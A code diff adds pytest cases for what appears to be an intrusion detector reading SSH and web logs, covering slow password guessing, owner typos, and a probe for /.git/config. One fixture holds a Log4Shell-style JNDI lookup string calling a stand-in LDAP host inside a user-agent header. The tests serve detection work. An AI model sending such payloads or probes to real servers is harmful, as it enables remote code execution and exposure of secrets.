@@ -146,3 +146,40 @@ async def test_the_logon_behind_a_sudo_is_named(case):
     found = await case([*logons, sshd(60, sudo).replace("sshd[7]", "sudo")])
     (logon,) = [item for item in alerts(found) if item["kind"] == "logon-behind-command"]
     assert logon["detail"] == f"ada from {STRANGER}"
+
+
+async def test_slow_guessing_that_works_is_found(case):
+    def line(number, result):
+        at = f"2025-03-11T{number // 6:02}:{number % 6}0:00Z"
+        return f"{at} gate sshd[7]: {result} password for root from {STRANGER} port 4 ssh2"
+
+    found = await case([*(line(n, "Failed") for n in range(60)), line(60, "Accepted")])
+    assert "guess-succeeded" in kinds(found)
+
+
+async def test_an_owner_who_mistypes_is_no_intruder(case):
+    found = await case([accepted(second=0), *guesses()[1:], accepted(second=20)])
+    assert (kinds(found), alerts(found)) == ({"owner-typos"}, [])
+
+
+async def test_a_wrong_name_and_then_a_key_is_no_guess(case):
+    wrong = [sshd(n * 9, f"Invalid user adaa from {STRANGER} port 4") for n in range(6)]
+    key = sshd(70, f"Accepted publickey for ada from {STRANGER} port 4 ssh2")
+    assert not alerts(await case([*wrong, key]))
+
+
+@pytest.mark.parametrize(
+    "line",
+    [
+        request(STRANGER, 0, "HEAD /.git/config", size=0),
+        request(STRANGER, 0, "GET /about", agent="${jndi:ldap://a.example/b}"),
+    ],
+    ids=["a secret with no body", "an exploit in a header"],
+)
+async def test_a_200_that_proves_nothing_is_an_attempt(case, line):
+    (alert,) = alerts(await case([line]))
+    assert alert["attempt"]
+
+
+async def test_a_device_that_reports_is_no_web_shell(case):
+    assert not alerts(await case([request(STRANGER, n * 60, "POST /in.php") for n in range(59)]))
